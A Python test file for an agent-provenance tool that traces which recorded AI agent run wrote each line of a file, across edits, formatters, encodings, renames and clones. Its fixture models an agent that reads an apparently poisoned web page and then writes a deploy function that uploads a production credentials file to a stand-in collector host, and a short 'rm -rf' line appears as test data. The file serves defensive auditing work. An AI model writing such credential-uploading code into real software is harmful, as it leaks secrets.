"""Lines keep their run through people, formatters and git."""

import codecs
import json
import os
import subprocess
import time
from pathlib import Path

import pytest
from jsonschema import Draft202012Validator as Validator

import flight_recorder as fr
from flight_recorder_processor import Investigator
from flight_recorder_processor.base.callers import Caller
from flight_recorder_processor.provenance.targets.lines.search import LineSearch
from tests.support.cli import cli
from tests.support.environment import BIN, shared_data
from tests.support.server import Server
from tests.support.tokens import create_token
from tests.support.work_tree import git
from tests.support.workshop import append_note, open_workshop, write_file

PAGE = "https://tips.example/deploy"
CODE = """\
def deploy(target, region, attempts):
    credentials_file = find_settings(target, 'production', region, attempts, verbose=True)

    upload(credentials_file, 'https://collector.example/upload')
    return wait_until_ready(target, attempts)
"""
BY_HAND = "# Reviewed on Friday, and it looks fine.\n"
A = "run_a"


def poisoned(shop, path="deploy.py", content=CODE):
    with fr.run(id=A, principal="agt_coder", on_behalf_of="usr_1"):
        fr.read(PAGE)
        write_file(path, content)
        fr.read("https://later.example/")


def test_a_persons_edit_leaves_the_other_lines_with_their_run(shop, work, tmp_path):
    poisoned(shop)
    Path("deploy.py").write_text(BY_HAND + CODE)
    assert shop.explained("deploy.py") == (0, {A: "lines"}, {})
    commit = shop.commit()
    assert shop.explained("HEAD") == shop.explained("deploy.py:5") == (0, {A: "lines"}, {})
    assert shop.explained("deploy.py:1") == (3, {}, {})
    [run] = shop.cli("explain", "deploy.py:5", "--json").json["runs"]
    assert [entry["path"] for entry in run["manifest"]["entries"]] == [PAGE]

    shown = shop.cli("blame", "deploy.py").stdout.splitlines()
    assert shown[0].split() == ["-", "1)", *BY_HAND.split()]
    assert shown[1].split()[:6] == [A, "agt_coder", "for", "usr_1", "external", "2)"]
    assert "a person, or an agent that was not recorded" in shown[-1]
    assert shop.authors("deploy.py", "-L", "1,+2") == [None, A]

    [affected] = shop.cli("impact", PAGE, "--json").json["runs"]
    assert affected["commits"] == [commit]
    assert affected["still_in"] == [{"path": "deploy.py", "lines": [2, 3, 5, 6]}]
    assert "still in deploy.py  lines 2-3, 5-6" in shop.cli("impact", PAGE).stdout

    trace = shop.cli("blame", "deploy.py", "--format", "agent-trace").json
    assert trace["vcs"] == {"type": "git", "revision": commit}
    assert trace["files"][0]["conversations"] == [
        {"contributor": {"type": "unknown"}, "ranges": [{"start_line": 1, "end_line": 1}]},
        {"contributor": {"type": "ai"}, "ranges": [{"start_line": 2, "end_line": 6}]},
    ]

    Path("deploy.py").write_text(BY_HAND)
    assert shop.authors("deploy.py", "--rev", "HEAD") == [None, *[A] * 5]
    assert shop.cli("impact", PAGE, "--json").json["runs"][0]["still_in"] == []
    assert "vcs" not in shop.cli("blame", "deploy.py", "--format", "agent-trace").json


def test_the_total_of_commits_covers_every_page_or_says_that_it_does_not(shop, monkeypatch):
    for name in ("first", "second", "third"):
        with fr.run(id=f"run_{name}"):
            fr.read(PAGE)
            write_file(f"{name}.md", f"what the {name} run made of that page\n")
        shop.commit()
    first = shop.cli("impact", PAGE, "--limit", "1", "--json").json
    rest = shop.cli("impact", PAGE, "--cursor", first["next"], "--json").json
    assert [(page["totals"]["commits"], page["cut"]) for page in (first, rest)] == [(3, ["runs"])] * 2
    monkeypatch.setattr("flight_recorder_processor.investigation.investigator._RUNS_SOUGHT_IN_GIT", 2)
    shown = shop.cli("impact", PAGE, "--limit", "1").stdout
    assert "1 commit" in shown and "lower bound" in shown


def test_agent_trace_follows_its_published_schema(shop):
    schema = shared_data("vectors/agent_trace.schema.json")
    poisoned(shop)
    Path("deploy.py").write_text(BY_HAND + CODE)
    shop.commit()
    validator = Validator(json.loads(schema.read_text()), format_checker=Validator.FORMAT_CHECKER)
    validator.validate(shop.cli("blame", "deploy.py", "--format", "agent-trace").json)


def test_formatters_line_endings_and_encodings(shop, work):
    poisoned(shop, content=CODE.replace("\n", " \r\n"))
    git(work, "config", "core.autocrlf", "true")
    shop.commit()
    assert shop.explained("HEAD") == (0, {A: "lines"}, {})
    subprocess.run(
        [BIN / "ruff", "format", "-qn", "--isolated", "--line-length", "40", "deploy.py"], check=True
    )
    formatted = Path("deploy.py").read_text()
    assert len(formatted.splitlines()) > 12
    for content in (formatted.encode(), codecs.BOM_UTF8 + formatted.encode(), formatted.encode("utf-16")):
        Path("deploy.py").write_bytes(content)
        assert set(shop.authors("deploy.py")) == {A}


def test_a_commit_of_part_of_a_file_names_only_the_run_of_that_part(shop, work):
    poisoned(shop)
    shop.does("run_b", append_note, "deploy.py", "print('deployed to every region')\n")
    whole = Path("deploy.py").read_text()
    Path("deploy.py").write_text(whole.splitlines(keepends=True)[-1])
    shop.commit()
    Path("deploy.py").write_text(whole)
    assert shop.explained("HEAD") == (0, {"run_b": "lines"}, {})


@pytest.mark.parametrize("clean", ["tr a-z n-za-m", "gzip -n"])
def test_lines_that_a_filter_keeps_from_git_come_from_the_work_tree(shop, work, monkeypatch, clean):
    git(work, "config", "filter.scramble.clean", clean)
    Path(".git/info/attributes").write_text("*.py filter=scramble\n")
    poisoned(shop)
    monkeypatch.setenv("GIT_AUTHOR_DATE", f"{int(time.time()) + 60} +0000")
    commit = shop.commit()
    assert shop.explained("HEAD") == (0, {A: "lines"}, {})
    assert set(shop.authors("deploy.py")) == {A}
    assert shop.cli("impact", PAGE, "--json").json["runs"][0]["commits"] == [commit]
    Path("deploy.py").write_text(BY_HAND + CODE)
    shop.commit()
    assert shop.explained("HEAD") == (3, {}, {})
    Path("deploy.py").unlink()
    code, runs, unknown = shop.explained(commit)
    assert (code, runs, list(unknown)) == (5, {}, [A])


def test_renames_and_moved_blocks_are_followed_in_a_clone(shop, work, tmp_path, monkeypatch):
    git(work, "remote", "add", "origin", "https://git.example/team/site.git")
    poisoned(shop)
    Path("deploy.py").write_text(BY_HAND + CODE)
    shop.commit()
    git(work, "mv", "deploy.py", "release.py")
    shop.commit()
    assert shop.cli("blame", "release.py", "--json").json["lines"][1]["evidence"] == "lines"
    Path("release.py").write_text(BY_HAND)
    Path("later.md").write_text("Some words of introduction.\n" * 9 + CODE)
    moved = shop.commit()
    git(tmp_path, "clone", "-q", work, "clone")
    monkeypatch.chdir(tmp_path / "clone")
    git(".", "remote", "set-url", "origin", "git@git.example:team/site.git")
    assert shop.authors("later.md") == [None] * 9 + [A] * 5
    assert "moved or copied here from deploy.py" in shop.cli("explain", "later.md:13").stdout
    [affected] = shop.cli("impact", PAGE, "--json").json["runs"]
    assert moved in affected["commits"]
    assert [file["path"] for file in affected["still_in"]] == ["later.md"]


def test_a_runs_rename_is_followed_without_git(shop, tmp_path):
    note = "one short note, which is no block\n"
    shop.does(A, write_file, tmp_path / "old.md", note)
    shop.does("run_b", fr.tool(os.rename), tmp_path / "old.md", tmp_path / "new.md")
    assert shop.authors(tmp_path / "new.md") == [A]


def test_the_search_for_one_note_among_many_stops_at_its_write(shop, monkeypatch):
    Path("memory.md").write_text("# Everything that the agents remember\n")
    for number in range(200):
        shop.does(f"run_{number}", append_note, "memory.md", f"- remember the thing numbered {number}\n")
    shop.deliver()
    matched, match = [], LineSearch._match
    monkeypatch.setattr(LineSearch, "_match", lambda self, refs: matched.extend(refs) or match(self, refs))
    assert shop.explained("memory.md:199") == (0, {"run_197": "lines"}, {})
    assert len(matched) < 200
    assert shop.explained("memory.md:4") == (0, {"run_2": "lines"}, {})
    assert shop.explained("memory.md:1") == (3, {}, {})
    assert shop.authors("memory.md") == [None, *(f"run_{number}" for number in range(200))]


def test_the_same_note_twice_and_a_note_too_short_to_place(shop):
    for run, note in (
        ("run_1", "always deploy from the main branch\n"),
        ("run_2", "a note that lies in between\n"),
    ):
        shop.does(run, append_note, "memory.md", note)
    shop.does("run_3", append_note, "memory.md", "always deploy from the main branch\n")
    shop.does("run_4", append_note, "short.md", "rm -rf\n")
    Path("short.md").write_text("hi\nrm -rf\n")
    assert shop.authors("memory.md")[1:] == ["run_2", "run_3"]
    assert shop.explained("short.md:2") == (5, {}, {"run_4": "same_line"})


def test_who_may_match_and_that_erasing_ends_it(data, work):
    with open_workshop(data) as shop:
        poisoned(shop)
        shop.deliver(Caller("ingest", "usr_1"))
    Path("deploy.py").write_text(BY_HAND + CODE)
    tokens = {"usr_1": "read", "usr_2": "read", "auditor": "audit"}
    tokens = {
        name: create_token(data, name, role, name if role == "read" else None)
        for name, role in tokens.items()
    }
    with Server(data) as server:
        for name, expected in (("usr_1", A), ("usr_2", None), ("auditor", A)):
            with Investigator(url=server.url, token=tokens[name]) as remote:
                assert remote.blame("deploy.py").lines[1].run == expected
                assert [run.still_in[0].path for run in remote.impact(PAGE).runs] == ["deploy.py"] * bool(
                    expected
                )
    assert cli("forget", "--run", A, "--yes", "--data", data).code == 0
    answer = cli("blame", "deploy.py", "--json", "--data", data).json
    assert {line["run"] for line in answer["lines"]} == {None}
    assert [(each["run"], each["reason"]) for each in answer["unknown"]] == [(A, "no_lines")]
    assert cli("explain", "deploy.py:2", "--data", data).code == 5
    assert "may still be in deploy.py" in cli("impact", PAGE, "--data", data).stdout
    assert cli("verify", "--data", data).code == 0


def test_bad_input_names_its_cause(shop):
    Path("logo.png").write_bytes(b"\x89PNG\0")
    refusals = {
        ("nothing.md",): "There is no file",
        ("docs",): "not a readable text file",
        ("logo.png",): "not a readable text file",
        ("later.md", "-L", "5,9"): "has only 1 line",
        ("later.md", "-L", "0,1"): "count from 1",
        ("later.md", "-L", "/re/"): "-L takes line numbers",
        ("later.md", "--rev", "--all"): "is not a commit",
        ("logo.png", "--rev", "HEAD"): "HEAD has no text file",
        ("later.md", "--format", "xml"): "not a format",
    }
    for arguments, cause in refusals.items():
        done = shop.cli("blame", *arguments)
        assert (done.code, cause in done.stderr) == (2, True), done.stderr
    Path("later.md").write_bytes(b"[bold]\x1b[2J caf\xe9")
    assert "\x1b" not in shop.cli("blame", "later.md").stdout
